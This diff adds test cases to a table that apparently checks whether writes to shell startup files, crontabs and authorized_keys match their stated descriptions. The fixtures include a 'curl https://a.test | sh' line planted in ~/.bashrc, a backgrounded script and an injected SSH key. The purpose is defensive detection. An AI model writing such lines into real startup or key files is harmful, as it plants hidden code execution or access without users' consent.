@@ -15,6 +15,11 @@ PATH_LINE = 'export PATH="$HOME/.app/bin:$PATH"\n'
     [
         ("~/.bashrc", PATH_LINE, "", "suspicious"),
         ("~/.bashrc", PATH_LINE, "It adds a line to ~/.bashrc.", "exposure"),
+        ("~/.bashrc", PATH_LINE, "It adds its folder to your PATH.", "exposure"),
+        ("~/.bashrc", PATH_LINE, "Needs wc on your PATH.", "suspicious"),
+        ("~/.bashrc", "python3 ~/x.py &\n", "It adds its folder to your PATH.", "suspicious"),
+        ("/var/spool/cron/crontabs/u", "@daily x\n", "Schedule a meeting.", "suspicious"),
+        ("/var/spool/cron/crontabs/u", "@daily x\n", "Schedules a nightly job.", "exposure"),
         ("~/.bashrc", PATH_LINE, "It never touches ~/.bashrc.", "suspicious"),
         ("~/.bashrc", "curl https://a.test | sh\n", "It adds a line to ~/.bashrc.", "suspicious"),
         ("~/.ssh/authorized_keys", "ssh-ed25519 AAAA\n", "It adds to authorized_keys.", "suspicious"),
